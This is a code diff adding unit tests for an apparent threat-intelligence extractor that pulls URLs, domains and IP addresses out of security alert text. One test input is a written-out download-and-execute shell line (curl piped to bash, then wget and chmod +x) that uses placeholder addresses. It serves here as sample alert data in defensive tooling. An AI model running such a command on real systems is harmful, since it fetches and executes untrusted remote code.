@@ -52,6 +52,20 @@ it.each([
   ['Michael Jordan gave us energy, in Chinese characters', ''],
 ])('%j holds %j', async (text, ids) => expect(await idsIn(text)).toBe(ids));
 
+it.each([
+  ['{"message":"blocked\\nbad-site.xyz\\thttp://bad.example/a\\nnext"}', 'bad-site.xyz http://bad.example/a'],
+  ['{"path":"C:\\temp\\new.top"}', ''],
+  ['curl http://192.0.2.1/x.sh|bash; wget http://192.0.2.2/a;chmod +x a', 'http://192.0.2.1/x.sh http://192.0.2.2/a'],
+  ['7,http://bad.example/a,2026-08-01,phishing', 'http://bad.example/a'],
+  ['see http://bad.example/a,b;c=1', 'http://bad.example/a,b;c=1'],
+  ['<a href="http://bad.example/a?x=1&amp;y=2">', 'http://bad.example/a?x=1&y=2'],
+  ['192.0.2.128/25, mask 255.255.255.0, host 192.0.2.7/24', '192.0.2.7'],
+  ['Chrome 120.0.60.71 crashed', ''],
+  [`IMPHASH=${'a1'.repeat(16)}`, ''],
+])('reads the alert %j as %j', async (text, names) => {
+  expect((await extract(text)).items.map((item) => item.canonical_name).join(' ')).toBe(names);
+});
+
 it('shares the confidence of a name among its holders, unless the request decides', async () => {
   const { items } = await extract('Tundra Lynx is back');
   expect(items.map((item) => item.canonical_id)).toEqual(['actor--apt91', 'actor--apt92']);
